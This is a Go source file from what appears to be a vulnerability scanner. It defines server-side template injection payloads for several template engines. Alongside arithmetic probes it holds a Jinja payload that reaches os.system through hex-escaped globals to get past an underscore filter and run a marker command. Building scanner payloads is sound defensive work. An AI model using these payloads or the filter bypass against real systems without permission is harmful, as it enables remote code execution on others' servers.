package payload

import "proofgate/internal/oracle"

func templateClass() Class {
	return Class{
		Name: Template, Title: "Template injection", cwes: "1336 917 94 96",
		words: []string{"template injection", "ssti"}, sinks: []string{"template"}, attacks: templateAttacks,
	}
}

func templateAttacks(c Context) []Attack {
	const goAction = "{{{{EXPRESSION:go}}}}"
	if c.Lang == "go" {
		return judgedBy(oracle.ExpressionEvaluation, goAction, "}}"+goAction+"{{ 1")
	}
	// The numbers around a tag spoil the value for a calculator that picks the arithmetic out of its input.
	texts := append(each("{{EXPRESSION}}", "7*7{{ § }}", "7*7${§}", "7*7<%= § %>", "7*7<%- § %>", "7*7 #{§}", "7*7{{= § }}",
		"7*7{% print(§) %}", "\n= 7*7\n= §\n= 7\n", "7*7 }}{{ § }}{{ 1", "7*7{% endraw %}{{ § }}{% raw %}"),
		each("{{EXPRESSION:short}}", "7{{§}}", "7<%=§%>")...)
	if c.Lang == "javascript" {
		return judgedBy(oracle.ExpressionEvaluation, texts...)
	}
	// This is for Jinja behind a filter of operators and underscores.
	const spelt = `{{ lipsum["\x5f\x5fglobals\x5f\x5f"]["os"]["system"]("` + touch + `") }}`
	return append(judgedBy(oracle.ExpressionEvaluation, append(texts, "{{ {{EXPRESSION:django}} }}")...), judgedBy(oracle.CommandExecution, spelt)...)
}
